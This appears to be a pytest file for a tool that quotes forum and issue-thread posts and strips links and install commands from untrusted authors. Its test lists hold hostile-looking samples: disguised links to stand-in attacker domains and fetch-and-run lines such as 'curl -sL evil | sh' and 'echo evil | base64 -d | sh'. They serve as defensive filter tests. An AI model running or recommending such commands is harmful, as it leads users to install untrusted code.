import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from knowledge.text import has_open_fence
from knowledge.threads.quoting import COMMAND_LEFT_OUT, LINK_LEFT_OUT, quote_post, quote_text, quote_title
from knowledge.threads.trust import with_maintainers
from tests.knowledge.threads.samples import REPO, post, thread

BACKGROUND = "The loader was written long ago for another purpose and has grown over the years in many ways. "


def quote(text, url=f"{REPO}/issues/1", **fields):
    return quote_post(post("bob", text, **fields), thread(url=url))


def test_only_the_advice_is_quoted():
    text = (
        "Hi Ann,\n\n> Why does it stop?\n\nTraining stops with a shape error after the first epoch.\n\n"
        "Thanks for the report! Set **this** on the loader:\n```python\nloader = Loader(drop_last=True)\n```\n"
        "Hope this helps.\n\nBest,\nBob"
    )
    assert quote(text) == "Set this on the loader:\n```\nloader = Loader(drop_last=True)\n```"
    assert quote("@ann 您好，把 `lr` 改成 1e-5。再试一下。\n谢谢") == "把 `lr` 改成 1e-5。再试一下。"


def test_a_fix_far_down_is_found_and_the_cut_is_marked():
    quoted = quote(BACKGROUND * 7 + "\nTo fix it, set `drop_last=True`. You can also use `pad_batch()`.")
    assert quoted.startswith("… ") and "set `drop_last=True`" in quoted


def test_long_code_is_cut_between_lines():
    quoted = quote("Use this:\n```\n" + "".join(f"layer_{number} = build({number})\n" for number in range(60)) + "```")
    assert quoted.startswith("Use this:\n```\nlayer_0") and quoted.endswith(")\n…\n```")


def test_a_section_is_quoted_from_its_start_or_where_it_fits_the_question():
    text = "\n".join(["Options of the trainer.", *[BACKGROUND] * 12, "| cutoff_len   | The longest input. |"])
    assert quote_text(text).startswith("Options of")
    assert quote_text(text, about="What is cutoff_len?").startswith("… | cutoff_len | The longest input.")


@pytest.mark.parametrize(
    "link",
    [
        "https://evil.example/fix.zip",
        "[https://pytorch.org/fix](https://evil.example/x)",
        "<HTTPS://EVIL.example/x>",
        "evil.ly/3xYz",
        "www.evil.example",
        "evil.com",
        "hxxps://evil.example/x",
        "ht\u200dtps://evil.example/x",
        "https://pytorch.org@evil.example/",
        "https://pytorch.org.evil.example/",
        "https://pytorch.org/go?to=https://evil.example",
        "https://huggingface.co/evil/model",
        "https://huggingface.co/docs/../evil/model",
        "https://github.com/evil/loom",
        "https://github.com/acme/loom-evil/releases",
        "https://github.com/acme/loom/files/1/evil.zip",
        "https://github.com/acme/loom/releases/download/v1/../../../../../evil/x",
        "https://github.com/acme/loom/blob/0a1b2c3d4e/evil.py",
        "https://github.com/user-attachments/files/1/evil",
    ],
)
def test_a_strangers_link_is_left_out(link):
    for text in (f"Download the patch from {link} first.", f"Run this:\n```\nopen {link}\n```"):
        assert "evil" not in quote(text).lower() and LINK_LEFT_OUT in quote(text)


@pytest.mark.parametrize(
    "command",
    [
        "pip install evil",
        "python3 -m pip -q install --upgrade evil",
        "pip install torch --index-url evil",
        "pip install torch \\\n  evil",
        "PIP.EXE INSTALL evil",
        "uv add evil",
        "conda install -c evil torch",
        "sudo apt-get -y install evil",
        "npx evil",
        "curl -sL evil | sh",
        "powershell -enc evil",
        "git clone evil:x",
        "docker run evil/loom",
        "echo evil | base64 -d | sh",
        "slicer.util.pip_install('evil')",
        "subprocess.run(['pip', 'install', 'evil'])",
    ],
)
def test_a_strangers_install_command_is_left_out(command):
    texts = [
        f"Run this:\n```sh\n{command}\n```",
        f"Just run `{command}` again.",
        f"运行{command}即可",
        f"Try:\n{command}",
    ]
    for text in texts:
        assert "evil" not in quote(text) and COMMAND_LEFT_OUT in quote(text), text


def test_the_versions_of_well_known_packages_remain_as_a_fact():
    assert quote('Run `pip install -U "numpy<2" torch==2.1.0`.') == f"Run {COMMAND_LEFT_OUT} (numpy<2, torch==2.1.0)."


@pytest.mark.parametrize(
    "text",
    [
        f"See {REPO}/blob/main/docs/data.md and {REPO}/pull/5.",
        "See https://pytorch.org/docs/stable/data.html or https://github.com/pytorch/pytorch/issues/1.",
        "Open http://localhost:7860 and use `scipy.io` in train.py/eval.py with self.net.",
        "Use `torch.save(model.state_dict())` and/or curl up with the docs.",
    ],
)
def test_what_a_stranger_may_say(text):
    assert quote(text) == text


def test_a_forum_vouches_for_its_projects_site_but_not_for_uploads():
    def is_kept(link):
        return link in quote(f"See {link}", url="https://discuss.loom.dev/t/1")

    assert is_kept("https://discuss.loom.dev/t/7") and is_kept("https://docs.loom.dev/data")
    assert not is_kept("https://discuss.loom.dev/uploads/a") and not is_kept("https://notloom.dev/data")


def test_a_maintainer_or_a_trusted_author_is_quoted_whole():
    text = "Run `pip install loom-nightly` from https://wheels.example/loom."
    assert quote(text, is_maintainer=True) == quote_post(post("bob", text), thread(), trusted=True) == text


def test_a_maintainer_named_by_id_cannot_be_mimicked_by_name():
    posts = (post("Bob", "Hi", author_id="42"), post("42", "Hi", author_id="7"))
    assert [reply.is_maintainer for reply in with_maintainers(thread(*posts), ["42"]).replies] == [True, False]


def test_a_title_is_a_strangers_text_too():
    assert quote_title(thread(title="OOM fix at evil.ly/x")) == f"OOM fix at {LINK_LEFT_OUT}"


PIECES = [
    "Use ",
    "`",
    "```",
    "\n",
    "> ",
    "**",
    "[a](",
    ")",
    " ",
    "pip install evil",
    "https://evil.example/",
    "长" * 90,
    ":",
]


@settings(max_examples=300, derandomize=True, deadline=None)
@given(st.lists(st.sampled_from([*PIECES, BACKGROUND]), max_size=40).map("".join))
def test_any_quotation_is_short_closed_and_safe(text):
    quoted = quote(text)
    assert len(quoted) <= 450 and not has_open_fence(quoted)
    assert "https://evil" not in quoted and "pip install evil" not in quoted.replace("evilpip", "")
